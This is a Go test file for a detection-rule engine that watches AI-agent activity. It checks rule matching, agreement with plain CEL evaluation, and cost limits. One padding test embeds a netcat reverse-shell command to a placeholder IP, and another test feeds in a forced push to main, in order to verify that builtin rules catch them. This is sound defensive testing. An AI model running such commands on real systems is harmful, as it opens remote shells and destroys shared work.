package rules

import (
	"fmt"
	"math/rand/v2"
	"reflect"
	"slices"
	"strconv"
	"strings"
	"testing"

	"cel.dev/cel-go/cel"
	"cel.dev/cel-go/common/types"
	"github.com/goccy/go-json/v2"
	"github.com/tidwall/gjson"

	"github.com/clawtrail/clawtrail/internal/event"
)

func must(tb testing.TB, err error) {
	tb.Helper()
	if err != nil {
		tb.Fatal(err)
	}
}

const preamble = "id: r\nversion: 1\ntitle: T\nseverity: high\nstatus: deprecated\nposture: detect\nemit: {reason: R}\n"

func ruleOf(tb testing.TB, body string) *Rule {
	tb.Helper()
	r, problem := parse("r.rule.yaml", []byte(preamble+body))
	if problem != nil {
		tb.Fatalf("%v\n%s", problem, body)
	}
	return r
}

func matching(tb testing.TB, condition string) *Rule {
	tb.Helper()
	return ruleOf(tb, "match: "+strconv.QuoteToASCII(condition))
}

func engineOf(tb testing.TB, rules ...*Rule) *Engine {
	tb.Helper()
	g, err := NewEngine(rules)
	must(tb, err)
	return g
}

// A plainEngine runs every condition of every rule with cel-go and package regexp, and takes no shortcut.
type plainEngine [][]cel.Program

func newPlainEngine(tb testing.TB, rules []*Rule) plainEngine {
	env, err := environment()
	must(tb, err)
	plain := make(plainEngine, len(rules))
	for i, r := range rules {
		for _, checked := range r.conditions {
			program, err := env.Program(checked, cel.EvalOptions(cel.OptOptimize))
			must(tb, err)
			plain[i] = append(plain[i], program)
		}
	}
	return plain
}

// steps returns the conditions that e meets, for each rule.
func (p plainEngine) steps(e *event.Event) []uint64 {
	s, sets := &subject{event: *e}, make([]uint64, len(p))
	s.event.Complete()
	for i, programs := range p {
		for step, program := range programs {
			if value, _, _ := program.Eval(s); value == types.True {
				sets[i] |= 1 << step
			}
		}
	}
	return sets
}

// agree checks g against plain on e, and returns the number of rules that e meets a condition of.
func agree(tb testing.TB, g *Engine, plain plainEngine, e *event.Event) (met int) {
	tb.Helper()
	defer g.release()
	candidates := g.take(e)
	for i, want := range plain.steps(e) {
		var got matched
		if r := g.rules[i]; slices.Contains(candidates, r) {
			got = r.steps()
		}
		if got != (matched{set: want}) {
			text, _ := json.Marshal(e, event.Lenient)
			tb.Fatalf("%s %s gives %+v, and plain evaluation %b, on %s", g.rules[i].ID, g.rules[i].Match.Value, got, want, text)
		} else if want != 0 {
			met++
		}
	}
	return met
}

var someActions = []event.Action{event.ToolInvoked, event.CommandExecuted, event.FileRead, event.PromptSubmitted}

func randomCondition(rng *rand.Rand, depth int) string {
	if depth > 0 {
		a, b := randomCondition(rng, depth-1), randomCondition(rng, rng.IntN(depth))
		return pick(rng, "("+a+" && "+b+")", "("+a+" || "+b+")", "!("+a+")", "("+a+" && "+b+")", "("+a+" ? "+b+" : true)", "(("+a+") == ("+b+"))")
	}
	text := pick(rng, "e.command.command", "e.tool.command", "e.file.path", "e.approval.reason", "e.branch")
	word := strconv.Quote(strings.ToValidUTF8(pick(rng, append(words, "")...), "x"))
	pattern, action := strconv.Quote(randomPattern(rng, 1)), strconv.Quote(string(pick(rng, someActions...)))
	return pick(rng,
		"e.event.action == "+action, "e.event.action != "+action, action+" == e.event.action", "e.event.action in ["+action+`, "file.read"]`,
		`e.event.category == "tool"`, `e.event.action.startsWith("file")`, `e.event.action.matches("^(tool|command)")`,
		text+" == "+word, text+" != "+word, text+" < "+word, text+" in ["+word+", e.file.path]", text+" in []",
		text+".contains("+word+")", text+".startsWith("+word+")", text+".endsWith("+word+")",
		text+".matches("+pattern+")", "matches("+text+", "+pattern+")", "("+text+" + e.file.path).matches("+pattern+")",
		text+".matches(e.file.path)", "["+pattern+", "+word+"].exists(p, "+text+".matches(p))", "[e.file].exists(e, e.path != '')",
		"has("+text+")", "has(e.approval)", "has(e.command.exit_code)", "e.command.exit_code == 0", "e.approval.required",
		"size("+text+") > 3", "int("+text+") == 1", "1 / e.command.exit_code == 1", "e.severity == 'info'",
	)
}

func randomEvent(rng *rand.Rand) *event.Event {
	e := &event.Event{Info: event.Info{Action: pick(rng, someActions...)}}
	e.Command.Command, e.Command.ExitCode, e.File.Path = randomText(rng), pick(rng, nil, new(0), new(1)), pick(rng, words...)
	e.Approval = pick(rng, nil, &event.Approval{Reason: randomText(rng), Required: true})
	return e
}

func TestShortcutsAgreeWithPlainEvaluation(t *testing.T) {
	rng := rand.New(rand.NewPCG(3, 3))
	var rules []*Rule
	for range 400 {
		rules = append(rules, matching(t, randomCondition(rng, rng.IntN(4))))
	}
	g, plain, met := engineOf(t, rules...), newPlainEngine(t, rules), 0
	const events = 300
	for range events {
		met += agree(t, g, plain, randomEvent(rng))
	}
	if all := events * len(rules); met < all/10 || met > all*9/10 {
		t.Errorf("the cases are one-sided: %d of %d match", met, all)
	}
}

// What a patch matches, the event that it adds to must match as well.
func TestAPatchMatchesOnlyByWhatItSays(t *testing.T) {
	rng := rand.New(rand.NewPCG(4, 4))
	var rules []*Rule
	for range 300 {
		rules = append(rules, matching(t, randomCondition(rng, rng.IntN(3))))
	}
	g, hits := engineOf(t, rules...), 0
	for range 200 {
		whole := randomEvent(rng)
		whole.Info.Action, whole.Command.ExitCode, whole.Severity = event.CommandExecuted, new(1), event.SeverityMedium
		ofWhole := g.Match(whole)
		for _, hit := range g.Match(&event.Event{Command: event.Command{ExitCode: new(1)}}) {
			if hits++; !slices.Contains(ofWhole, hit) {
				t.Fatalf("%s matches the patch alone", hit.Match.Value)
			}
		}
	}
	if hits == 0 {
		t.Error("no patch matched")
	}
}

// examples returns the events of the rules' tests, as they would be recorded.
func examples(tb testing.TB, rules []*Rule) (events []*event.Event) {
	for _, r := range rules {
		for _, test := range r.Tests {
			for _, partial := range test.Events {
				text, err := json.Marshal(partial)
				must(tb, err)
				events = append(events, new(event.Event))
				must(tb, json.Unmarshal(text, events[len(events)-1], json.RejectUnknownMembers(true)))
			}
		}
	}
	return events
}

func TestBuiltinRules(t *testing.T) {
	pack := Builtin()
	if len(pack.Rules) < 40 || pack.Problems != nil {
		t.Fatalf("%d rules, and %v", len(pack.Rules), pack.Problems)
	}
	for _, r := range pack.Rules {
		if failures := r.RunTests(); failures != nil || r.Status != Stable {
			t.Errorf("%s is %s: %v", r.ID, r.Status, failures)
		}
	}

	rng, events, met := rand.New(rand.NewPCG(5, 5)), examples(t, pack.Rules), 0
	g, plain := engineOf(t, pack.Rules...), newPlainEngine(t, pack.Rules)
	for _, e := range events {
		met += agree(t, g, plain, e)
		for range 3 {
			spliced, a, b := *e, e.Command.Command, pick(rng, events...).Command.Command
			spliced.Command.Command = a[:rng.IntN(len(a)+1)] + pick(rng, words...) + b[rng.IntN(len(b)+1):]
			agree(t, g, plain, &spliced)
		}
	}
	if met < len(pack.Rules) {
		t.Errorf("only %d matches", met)
	}
}

func TestFieldsReadAsInTheEventsJSON(t *testing.T) {
	full := &event.Event{Time: 1800000000123, Info: event.Info{Action: event.TokenUsage, ID: event.NewID(1, "a")}, Approval: &event.Approval{Required: true}}
	full.Sender, full.Evidence.Sources = event.Sender{Owner: new(false), Candidates: []string{"a", "b"}}, event.Plugin|event.Poll
	full.GenAI.Usage, full.GenAI.Output = &event.Usage{Input: 7, Cost: 1.5}, event.Said("text", "hi")
	full.GenAI.Tool.Call.Arguments, full.Command.ExitCode = []byte(`{"a":1}`), new(3)
	for _, e := range []*event.Event{full, {}} {
		s := &subject{event: *e}
		text, err := json.Marshal(e)
		must(t, err)
		for path, f := range fields() {
			if f.members != nil {
				continue
			}
			got, want := s.value(f), gjson.GetBytes(text, path)
			encoded, err := json.Marshal(got, json.Deterministic(true))
			must(t, err)
			switch {
			case !want.Exists() && slices.Contains([]string{`""`, "0", "false", "[]"}, string(encoded)):
			case want.IsObject() && got == want.Raw:
			case !reflect.DeepEqual(gjson.ParseBytes(encoded).Value(), want.Value()):
				t.Errorf("%s reads as %s, and is written as %s", path, encoded, want.Raw)
			}
		}
	}
	for _, condition := range []string{
		`"poll" in e.evidence.sources`, `e.gen_ai.usage.cost_usd > 1.0 && e.gen_ai.usage.input_tokens == 7`,
		`e.gen_ai.output.messages.exists(m, m.parts[0].content == "hi")`, `timestamp(e.timestamp).getFullYear() == 2027`,
		`has(e.sender.is_owner) && !e.sender.is_owner && !has(e.mcp)`, `e.server.port == 0 && size(e.gen_ai.request.stop_sequences) == 0`,
		`e.vendor == "clawtrail" && e.event.category == "metric"`,
	} {
		if engineOf(t, matching(t, condition)).Match(full) == nil {
			t.Errorf("%s does not hold", condition)
		}
	}
}

func TestPaddingHidesNothing(t *testing.T) {
	g := engineOf(t, Builtin().Rules...)
	for _, filler := range []string{" ", "x", "curl rm -r cat sh ", "\xff", "é"} {
		padding := strings.Repeat(filler, 1<<20/len(filler))
		hits := g.Match(ran(padding + "\nnc 192.0.2.1 1 -e /bin/sh\n" + padding))
		if !slices.Contains(hits, Hit{Rule: Builtin().Find("reverse-shell")}) {
			t.Errorf("hidden by %q", filler)
		}
	}
	for _, condition := range []string{`e.command.command.matches("a[ab]{20}c")`, `!(e.command.command + "").matches("a[ab]{20}c")`, `"x".matches(e.command.command)`} {
		costly := matching(t, condition)
		if hits := engineOf(t, costly).Match(ran(coinFlips(1<<20) + "c")); !slices.Equal(hits, []Hit{{costly, true}}) {
			t.Errorf("%s: %v", condition, hits)
		}
	}
}

func TestOneEventsCostIsBoundedHoweverManyRulesReadIt(t *testing.T) {
	var rules []*Rule
	for i := range 100 {
		rules = append(rules, matching(t, fmt.Sprintf(`e.command.output.matches("^x|%d")`, i)))
	}
	short := matching(t, `e.command.command.matches("l+s")`)
	e := ran("ls")
	e.Command.Output = strings.Repeat("x", 16<<20)
	hits := engineOf(t, append(rules, short)...).Match(e)
	if len(hits) != 101 || hits[0].Undecided || !hits[99].Undecided || hits[100] != (Hit{Rule: short}) {
		t.Errorf("hits: %v", hits)
	}
}

func ran(command string) *event.Event {
	return &event.Event{Info: event.Info{Action: event.CommandExecuted}, Command: event.Command{Command: command}}
}

func ExampleEngine_Match() {
	engine, _ := NewEngine([]*Rule{Builtin().Find("main-branch-overwritten")})
	request := &event.Event{Info: event.Info{Action: event.ToolInvoked}, Command: event.Command{Command: "git push -f origin main"}}
	for _, hit := range engine.Match(request) {
		fmt.Println(hit.Posture, hit.Title)
	}
	// Output: enforce-capable Main branch overwritten
}
